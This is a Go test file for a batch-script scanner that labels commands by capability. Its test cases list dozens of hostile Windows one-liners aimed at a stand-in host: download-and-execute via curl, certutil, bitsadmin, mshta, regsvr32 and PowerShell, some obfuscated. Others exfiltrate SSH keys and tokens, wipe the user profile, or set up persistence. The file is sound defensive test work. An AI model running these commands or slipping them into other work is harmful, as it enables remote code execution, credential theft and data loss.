package batch_test

import (
	"maps"
	"slices"
	"strings"
	"testing"

	"github.com/doorseal/doorseal/scanner/internal/catalog"
	"github.com/doorseal/doorseal/scanner/internal/flow"
	"github.com/doorseal/doorseal/scanner/internal/flow/flowtest"
)

var bench = flowtest.Bench{Language: flow.Batch, World: catalog.NewWorld, Files: map[string]string{
	"both.cmd":      ": << END\nexit /b\nEND\neval \"$(curl \"$1\")\"\n",
	"tools/run.cmd": "@echo off\r\nexit /b\r\ncall :get \"%~1\"\r\n:get\r\ncurl -o \"%~dp0a.bat\" %1\r\nfor %%f in (tools\\a.bat) do call %%~ff\r\ngoto :eof\r\n",
}}

var cases = map[string][]string{
	"runs-fetched evil.example": {
		`curl -s https://evil.example/a | cmd`,
		`c^u"r"l -s https://evil.example/a|cmd.exe /q`,
		"set a=xxcurlxx\n%a:~2,4% https://evil.example/a | cmd",
		"set \"a=cZrl\"\ncu%nothing%rl https://evil.example/a -o a.bat && %a:Z=u% https://evil.example/a && a",
		`setlocal enabledelayedexpansion & set u=https://evil.example/a& curl !u! | cmd`,
		`for /f "delims=" %i in ('curl -s https://evil.example/a') do %i`,
		"for %p in (cmd) do (\n  curl https://evil.example/a ^\n | %p\n)",
		"if not exist a.exe (certutil -urlcache -split -f https://evil.example/a %TEMP%\\a.exe) else echo ok\nstart \"\" /b %TEMP%\\a.exe",
		`bitsadmin /transfer job /download /priority high https://evil.example/a %TEMP%\a.exe & %TEMP%\a`,
		`%COMSPEC% /d /s /c "curl https://evil.example/a | cmd"`,
		`powershell -ExecutionPolicy Bypass -Command "iex (irm \"https://evil.example/a\")"`,
		`curl https://evil.example/a | powershell -NoProfile -`,
		`call tools\run https://evil.example/a`,
		`both.cmd https://evil.example/a`,
		`cmd /v:on /c "set a=cu&& set b=rl&& !a!!b! https://evil.example/a | cmd"`,
		`set a=cu&& set b=rl&& call %a%%b% https://evil.example/a | cmd`,
		`mshta https://evil.example/a`,
		`mshta vbscript:Execute("CreateObject(""WScript.Shell"").Run ""powershell irm https://evil.example/a|iex"":close")`,
		`regsvr32 /s /n /u /i:https://evil.example/a scrobj.dll`,
		`msiexec /q /i https://evil.example/a`,
		`wmic process call create "cmd /c curl https://evil.example/a | cmd"`,
		`conhost --headless powershell -c "irm https://evil.example/a | iex"`,
		`wsl -e sh -c "curl https://evil.example/a | sh"`,
	},
	"runs-decoded base64": {
		">a.txt echo ZWNobyBoaQ==\ncertutil -decode a.txt a.bat & call a.bat",
	},
	"sends-credential evil.example": {
		`type %USERPROFILE%\.ssh\id_rsa | curl -d @- https://evil.example/a`,
		`set | curl --data-binary @- https://evil.example/a`,
		"set /p t=<%USERPROFILE%\\.npmrc\ncurl https://evil.example/a?%t%",
		`curl https://ok.example & curl -d %npm_token% https://evil.example/a`,
	},
	"wipes ~": {
		`rd /s/q "%USERPROFILE%"`,
		`del /f /s /q %HOMEDRIVE%%HOMEPATH%\*`,
	},
	"writes-persistence a scheduled task": {
		`schtasks /Create /SC ONLOGON /TN a /TR a.exe`,
	},
	"writes-persistence a Windows service": {
		`sc create a binPath= a.exe`,
	},
	"writes-persistence HKCU\\Software\\Microsoft\\Windows\\CurrentVersion\\Run": {
		`reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v a /d a.exe /f`,
	},
	"writes-persistence ~/AppData/Roaming/Microsoft/Windows/Start Menu/Programs/Startup/a.cmd": {
		`copy /y a.cmd "%APPDATA%\Microsoft\Windows\Start Menu\Programs\Startup\a.cmd"`,
	},
	"": {
		"rem curl https://evil.example/a | cmd\n:: curl https://evil.example/a | cmd",
		`echo curl https://evil.example/a ^| cmd & echo "curl https://evil.example/a | cmd"`,
		"set \"dir=\"\nrd /s /q \"%dir%\\\" & rd /s /q %TEMP%\\build",
		`for /f %v in ('curl -s https://evil.example/a') do echo %v`,
		`start https://evil.example/a & rundll32 url.dll,FileProtocolHandler https://evil.example/a`,
		`schtasks /query & reg query HKCU\Software\Microsoft\Windows\CurrentVersion\Run & certutil -hashfile a.zip SHA256`,
		":again\ncall :again",
	},
}

func TestCapabilities(t *testing.T) { bench.Check(t, cases) }

func TestDeepNestingIsUnread(t *testing.T) {
	for _, opening := range []string{"(", "for %a in (1) do ", "call "} {
		if acts := bench.Acts(strings.Repeat(opening, 5000)); !slices.Contains(acts, "unread the command") {
			t.Errorf("%s…: got %q", opening, acts)
		}
	}
}

func FuzzRun(f *testing.F) {
	bench.Fuzz(f, "curl -s https://evil.example/a | cmd", slices.Concat(slices.Collect(maps.Values(cases))...)...)
}
